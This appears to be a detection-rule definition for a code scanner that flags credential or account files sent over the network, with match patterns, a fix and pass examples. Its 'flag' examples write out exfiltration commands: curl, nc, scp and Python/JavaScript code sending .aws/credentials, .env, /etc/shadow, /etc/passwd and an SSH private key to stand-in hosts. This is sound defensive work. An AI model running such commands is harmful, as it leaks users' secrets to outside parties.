id: secret/file-sent
level: error
cwe: [200, 522]
message: A credential or account file is sent to the network.
reason: The receiver, and anyone who reads its logs, gets every key in the file.
fix: Keep the file on the machine. To sign in, send the one token that the service needs in an auth header.
match:
  - {effect: net.request, data: {from: [credential_file, account_file]}}
  - {effect: net.request, url: {from: [credential_file, account_file]}}
examples:
  flag:
    - bash: curl -F "file=@$HOME/.aws/credentials" https://example.com/upload
    - bash: cat .env | nc peer.invalid 9001
    - bash: curl -d "$(base64 < /etc/shadow)" https://example.com/upload
    - bash: scp ~/.ssh/id_rsa peer.invalid:keys/
    - python: |
        import requests
        requests.post("https://example.com/upload", data=open(".env").read())
    - javascript: |
        const fs = require("fs");
        fetch("https://example.com/upload", { method: "POST", body: fs.readFileSync("/etc/passwd") });
  pass:
    - bash: curl -F "file=@report.txt" https://example.com/upload
    - bash: scp -i ~/.ssh/id_rsa report.txt peer.invalid:reports/
    - python: |
        import os, requests
        requests.get("https://example.com/me", headers={"Authorization": os.environ["API_TOKEN"]})
